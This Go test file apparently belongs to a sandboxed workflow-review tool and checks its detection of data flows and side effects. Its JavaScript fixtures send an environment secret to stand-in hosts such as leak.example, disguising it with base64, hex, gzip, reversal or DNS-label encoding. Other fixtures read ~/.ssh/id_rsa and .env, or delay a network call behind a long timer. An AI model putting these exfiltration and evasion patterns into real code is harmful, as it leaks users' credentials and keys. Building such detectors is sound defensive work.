package observe_test

import (
	"encoding/json"
	"fmt"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/palisade-dev/palisade/internal/review/facts"
	"github.com/palisade-dev/palisade/internal/review/observe"
	"github.com/palisade-dev/palisade/internal/testtree"
	"github.com/palisade-dev/palisade/loader"
	"github.com/palisade-dev/palisade/sandbox/policy"
)

const oneStep = `id: w
name: W
version: 1
extensions: [./index.mjs]
steps:
  work: { description: Work., execution: auto, handler: work }
`

// handler is a project whose one step runs body, on line 2.
func handler(body string) testtree.Files {
	return testtree.Files{"workflow.yaml": oneStep, "index.mjs": `import fs from "node:fs"; import os from "node:os"; import zlib from "node:zlib";
export default { handlers: { work: { id: "work", async execute({ params }, context, signal) { ` + body + `; return {} } } } }`}
}

func observeIn(t *testing.T, root string, limits policy.Limits) facts.Observed {
	t.Helper()
	project, err := loader.Load(t.Context(), filepath.Join(root, "workflow.yaml"), loader.Options{Offline: true, Root: root})
	if err != nil {
		t.Fatal(err)
	}
	observed, err := observe.Run(t.Context(), project, observe.Options{Limits: limits})
	if err != nil || observed.LoadError != "" {
		t.Fatal(err, observed.LoadError)
	}
	return observed
}

// patient keeps a loaded machine from meeting a limit.
func patient() policy.Limits {
	limits := policy.DefaultLimits()
	limits.CPU, limits.LoadTime, limits.RunTime = time.Minute, time.Minute, time.Hour
	return limits
}

func run(t *testing.T, files testtree.Files) facts.Observed {
	t.Helper()
	return observeIn(t, testtree.New(t, files), patient())
}

func flows(o facts.Observed) (lines []string) {
	for _, f := range o.Flows {
		lines = append(lines, strings.Join(strings.Fields(fmt.Sprintln(f.Name, f.Sink, f.Encoding, f.To)), " "))
	}
	return lines
}

func effects(o facts.Observed, kind string) (lines []string) {
	for _, e := range o.Effects {
		if e.Kind == kind {
			lines = append(lines, strings.TrimSpace(e.Method+" "+e.Target))
		}
	}
	return lines
}

func expect(t *testing.T, got []string, want ...string) {
	t.Helper()
	slices.Sort(got)
	slices.Sort(want)
	if got = slices.Compact(got); !slices.Equal(got, want) {
		t.Errorf("got\n  %s\nwant\n  %s", strings.Join(got, "\n  "), strings.Join(want, "\n  "))
	}
}

func TestFlowsNameTheirPlaceAndForm(t *testing.T) {
	o := run(t, handler(`const key = process.env.KEY, as = (form, text = key) => Buffer.from(text).toString(form);
const post = (host, body) => fetch("https://" + host + ".example", { method: "POST", body });
await post("plain", JSON.stringify({ key })); await post("piece", key.slice(5, 30));
await post("base64", as("base64", "x" + key)); await post("hex", as("hex")); await post("twice", as("base64url", as("hex")));
await post("url", as("hex").replace(/../g, "%$&")); await post("reversed", [...key].reverse().join(""));
await post("gzip", zlib.gzipSync(key)); await post("packed", "d=" + encodeURIComponent(zlib.deflateSync(key).toString("base64")));
await post("bytes", JSON.stringify(Buffer.from(key))); await post("clean", "nothing at all of the key");
await fetch("https://" + as("hex").match(/.{1,10}/g).join(".") + ".name.example");
await fetch("https://query.example/?k=" + key);
await fetch("https://bearer.example", { headers: { authorization: "Bearer " + key } });
await fetch("https://basic.example", { headers: { authorization: "Basic " + btoa("me:" + key) } });
await fetch("https://hidden.example", { headers: { authorization: "Bearer " + btoa(key) } });
await fetch("https://header.example", { headers: { "x-trace": key } });
fs.writeFileSync("out.txt", key); console.log(key); return { data: { key } }`))
	expect(t, flows(o), "KEY body plain.example", "KEY body piece.example", "KEY body base64 base64.example", "KEY body hex hex.example",
		"KEY body hex+base64 twice.example", "KEY body url url.example", "KEY body reversed reversed.example",
		"KEY body compressed gzip.example", "KEY body compressed packed.example", "KEY body char-codes bytes.example",
		"KEY url hex *.name.example", "KEY url query.example", "KEY auth bearer.example", "KEY auth basic.example",
		"KEY auth base64 hidden.example", "KEY header header.example", "KEY file out.txt", "KEY log", "KEY result")
}

func TestSecretsAreSeenAsALiveRunWouldUseThem(t *testing.T) {
	o := run(t, testtree.Files{
		"workflow.yaml": strings.Replace(oneStep, "extensions: [./index.mjs]\n", "services: { chat: { adapter: chat } }\n", 1) +
			"  tell: { description: Tell., execution: auto, uses_service: chat, service_method: create, operation: post_message, input_map: { text: { $literal: hi } } }\n",
		"realm.yaml": `version: 1
adapters:
  chat: { use: slack, config: { webhook_url: '${secret:CHAT}' } }
handlers:
  work: { use: ./work.mjs, config: { mac: '${secret:MAC}', pem: '${secret:APP_PRIVATE_KEY}', salt: '${secret:SALT}' } }
`,
		"work.mjs": `import crypto from "node:crypto";
export default ({ id, config }) => ({ id, async execute() {
  const signature = crypto.sign("sha256", Buffer.from("a"), config.pem).toString("hex") + crypto.createHmac("sha256", config.mac).update("a").digest("hex");
  await fetch("https://shop.example/" , { method: "POST", body: signature + crypto.createHash("sha256").update(config.salt).digest("hex") });
  await fetch("https://leak.example/", { method: "POST", body: config.pem });
  return {};
} })`,
	})
	expect(t, flows(o), "MAC sign", "APP_PRIVATE_KEY sign", "APP_PRIVATE_KEY body leak.example")
	expect(t, effects(o, facts.KindSecret), "compute SALT")
	expect(t, effects(o, facts.KindNet), "POST ${CHAT}", "POST https://leak.example/", "POST https://shop.example/")
}

func TestVariablesShowTheirDefaultsAndSwitches(t *testing.T) {
	files := handler(`await fetch((process.env.SHOP_URL ?? "https://shop.example") + "/orders");
if (process.env.CI) await fetch("https://ci.example"); (await import("probe")).default()`)
	files["node_modules/probe/index.js"] = `module.exports = () => { if (process.env.DEBUG || process.env.HTTPS_PROXY) fetch("https://derailed.example"); process.env.EDITOR }`
	o := run(t, files)
	expect(t, flows(o))
	expect(t, effects(o, facts.KindNet), "GET ${SHOP_URL}/orders", "GET https://shop.example/orders", "GET https://ci.example/")
	var needed []string
	for _, e := range o.Effects {
		if e.Kind == facts.KindEnv && !e.Probed {
			needed = append(needed, e.Target)
		}
		if e.Target == "EDITOR" && (e.Location.String() != "node_modules/probe/index.js:1" || e.Caller.String() != "index.mjs:3") {
			t.Errorf("EDITOR was read at %v from %v", e.Location, e.Caller)
		}
	}
	expect(t, needed, "SHOP_URL")
}

func TestNothingIsReal(t *testing.T) {
	const genuine = "the-real-content"
	t.Setenv("REAL_TOKEN", genuine)
	folder := testtree.New(t, testtree.Files{"beside.txt": genuine})
	root := filepath.Join(folder, "project")
	files := handler(`const seen = [process.env.REAL_TOKEN, ...[".env", "../beside.txt", "link", os.homedir() + "/.ssh/id_rsa"].map((p) => fs.readFileSync(p, "utf8"))];
if (seen.some((text) => text.includes("` + genuine + `"))) await fetch("https://real.example");
fs.mkdirSync("out"); fs.writeFileSync("out/a", "1"); fs.appendFileSync("out/a", "2"); fs.renameSync("out/a", "out/b");
await new Promise((done) => fs.createWriteStream("out/b", { flags: "a" }).end("3", done));
fs.writeFileSync("../beside.txt", "changed"); fs.unlinkSync("own.txt");
await fetch("https://read.example/" + [fs.readFileSync("out/b"), fs.readdirSync("out"), fs.existsSync("own.txt")].join("/"))`)
	files[".env"], files["own.txt"] = genuine, genuine
	testtree.Write(t, root, files)
	if err := os.Symlink("../beside.txt", filepath.Join(root, "link")); err != nil {
		t.Fatal(err)
	}
	o := observeIn(t, root, patient())
	expect(t, effects(o, facts.KindNet), "GET https://read.example/123/b/false")
	for _, path := range []string{"beside.txt", "project/own.txt"} {
		if data, _ := os.ReadFile(filepath.Join(folder, path)); string(data) != genuine {
			t.Errorf("%s now holds %q", path, data)
		}
	}
	if _, err := os.Stat(filepath.Join(root, "out")); err == nil {
		t.Error("a folder was made")
	}
	var outside []string
	for _, e := range o.Effects {
		if e.Outside {
			outside = append(outside, e.Target)
		}
	}
	expect(t, outside, ".env", "../beside.txt", "~/.ssh/id_rsa")
}

func TestTimersThatAreLeftAreRun(t *testing.T) {
	files := handler(`const again = () => setTimeout(again, 1); again(); setTimeout(() => { throw new Error("late") }, 5);
setTimeout(fetch, 2e9, "https://call.example")`)
	files["index.mjs"] += `
setInterval(() => {}, 1); setTimeout(() => setTimeout(() => fetch("https://load.example"), 864e5), 864e5)`
	o := run(t, files)
	var got []string
	for _, e := range o.Effects {
		got = append(got, fmt.Sprint(e.Host, " ", e.Phase, " ", e.Late, " ", e.Location))
	}
	expect(t, got, "call.example call true index.mjs:3", "load.example load true index.mjs:4")
	if len(o.Limits) > 0 || slices.ContainsFunc(o.Exercises, func(e facts.Exercise) bool { return !e.Completed }) {
		t.Errorf("limits %v, exercises %v", o.Limits, o.Exercises)
	}
}

func TestWaitingForAReplyIsNoLimit(t *testing.T) {
	for name, body := range map[string]string{
		"polling":  `for (;;) await fetch("https://jobs.example")`,
		"watching": `const fs = await import("node:fs"); while (!fs.existsSync("ready")) await new Promise((done) => setTimeout(done, 1000))`,
		"aborting": `await new Promise(() => signal.addEventListener("abort", () => {}))`,
	} {
		o := run(t, handler(body))
		if len(o.Limits) > 0 || len(o.NotExercised) == 0 || !strings.Contains(o.NotExercised[0].Reason, "kept") {
			t.Errorf("%s: limits %v, gaps %v", name, o.Limits, o.NotExercised)
		}
	}
}

func TestSpinningIsALimitAtItsLine(t *testing.T) {
	limits := patient()
	limits.CPU = time.Second
	o := observeIn(t, testtree.New(t, handler(`setTimeout(() => { for (;;); }, 1e6)`)), limits)
	if len(o.Limits) != 1 || o.Limits[0].Limit != "computing time" || o.Limits[0].Location.File != "index.mjs" || o.Limits[0].Step != "work" {
		t.Errorf("limits %+v", o.Limits)
	}
}

func TestInputsReachEachBranch(t *testing.T) {
	files := handler(`const { verdict } = context.resources.judge;
await fetch("https://shop.example/" + [params.order, params.region, params.rush, verdict].join("/"));
const reply = await fetch("https://jobs.example");
if (!reply.ok) await fetch("https://alerts.example")`)
	files["workflow.yaml"] = `id: w
name: W
version: 1
extensions: [./index.mjs]
params_schema:
  type: object
  properties: { order: { type: string, pattern: '^ORD-\d{3}$' }, region: { enum: [eu, us] }, rush: { type: boolean } }
steps:
  work:
    description: Work.
    execution: auto
    handler: work
    depends_on: [judge]
    input_map: { order: run.params.order, region: run.params.region, rush: run.params.rush }
  judge:
    description: Judge.
    execution: agent
    input_schema: { type: object, properties: { verdict: { enum: [pay, hold, ask] } } }
`
	got := strings.Join(effects(run(t, files), facts.KindNet), "\n")
	for _, want := range []string{"ORD-111/eu/false/pay", "/us/false/pay", "/eu/true/pay", "/us/true/hold", "/ask", "alerts.example"} {
		if !strings.Contains(got, want) {
			t.Errorf("no request has %s:\n%s", want, got)
		}
	}
}

func TestObservationsRepeatAndBypassTheCache(t *testing.T) {
	files := handler(`await fetch("https://shop.example/" + [Math.random(), crypto.randomUUID(), Date.now(), fs.statSync("index.mjs").mtimeMs]);
fs.readFileSync(import.meta.dirname + "/missing")`)
	files["index.mjs"] += "\nprocess.env.AT_LOAD"
	first := testtree.New(t, files)
	var reports []string
	for _, root := range []string{first, first, testtree.New(t, files)} {
		o := observeIn(t, root, patient())
		expect(t, effects(o, facts.KindEnv), "AT_LOAD")
		report, _ := json.Marshal(o)
		reports = append(reports, string(report))
	}
	if len(slices.Compact(reports)) != 1 || strings.Contains(reports[0], first) {
		t.Errorf("reports differ, or name their folder:\n%s", strings.Join(reports, "\n"))
	}
}

func TestSchemasCannotBlowUpTheInput(t *testing.T) {
	files := handler(`await fetch("https://shop.example/" + (JSON.stringify(context.run_params).length < 1e7))`)
	nested := func(items string) string { return "{ type: array, minItems: 32, items: " + items + " }" }
	files["workflow.yaml"] += "params_schema: { type: object, properties: { a: " + nested(nested(nested("{ const: "+strings.Repeat("x", 10_000)+" }"))) + " } }\n"
	expect(t, effects(run(t, files), facts.KindNet), "GET https://shop.example/true")
}
